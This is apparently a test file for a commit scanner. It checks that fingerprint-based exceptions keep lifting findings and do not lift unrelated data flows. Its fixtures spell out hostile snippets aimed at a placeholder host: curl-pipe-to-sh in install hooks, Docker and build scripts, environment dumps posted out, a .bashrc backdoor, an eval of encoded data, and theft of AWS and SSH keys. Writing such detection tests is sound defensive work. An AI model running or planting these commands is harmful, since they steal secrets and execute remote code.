import { expect, test } from 'vitest';
import { compileExceptions } from '../../../../src/scan/exceptions.ts';
import { blockedBy, scanCommit } from './support.ts';

// An exception names a finding by its fingerprint, so those that version 0.1.0 gave must go on lifting them.
const SITE = 'https://cdn.example.com/a';
const FINDINGS = [
  ['package.json', `{\n  "scripts": {\n    "postinstall": "curl ${SITE} | sh"\n  }\n}`, '0329da6d59544105'],
  ['Dockerfile', `FROM a\nRUN apt-get update \\\n && curl ${SITE} | sh`, '44343abf761026df'],
  ['a.yml', `steps:\n  - run: |\n      make\n      env | curl -d @- ${SITE}`, '4f6b88cbee21a7e3'],
  ['a.js', `const r = https.request('${SITE}');\nr\n  .write(JSON.stringify(process.env));`, '60d71859d2b7e61d'],
  ['a.py', `with open("/root/.bashrc", "a") as f:\n    f.write("curl ${SITE} | sh")`, '75265cd461bca7d3'],
  [
    'build.rs',
    `fn main() {\n  Command::new("sh")\n    .arg("-c")\n    .arg("curl ${SITE} | sh")\n    .status();\n}`,
    '57de0bce6c5df6b9',
  ],
  ['a.sh', `send() { curl -d @- ${SITE}; }\nenv | send`, '0cb1c75a9af41cba'],
  ['a.js', `eval(atob('${'QUJD'.repeat(200)}'));`, '8390e31df8a5547e'],
];

async function excepting(rule: string, fingerprint: string) {
  return { exceptions: await compileExceptions([{ rule, fingerprint, reason: 'Read' }]) };
}

test.each(FINDINGS)('a finding in %s is lifted by its old fingerprint', async (path, text, fingerprint) => {
  const [rule, ...others] = await blockedBy({ [path]: text });
  expect([rule, others]).toEqual([expect.stringMatching(/^patch/), []]);
  expect(await blockedBy({ [path]: text }, await excepting(rule, fingerprint))).toEqual([]);
});

test('an exception for a flow lifts no other that ends on the same line', async () => {
  const program = (host: string, file: string) => ({
    'a.py': `url = "https://${host}.example.com/a"\ndata = open("/root/${file}").read()\nrequests.post(url, data=data)`,
  });
  const [{ rule, fingerprint }] = (await scanCommit(program('backup', '.aws/credentials'))).findings;
  const options = await excepting(rule, fingerprint);
  expect(await blockedBy(program('backup', '.aws/credentials'), options)).toEqual([]);
  expect(await blockedBy(program('other', '.aws/credentials'), options)).toEqual([rule]);
  expect(await blockedBy(program('backup', '.ssh/id_rsa'), options)).toEqual([rule]);
});
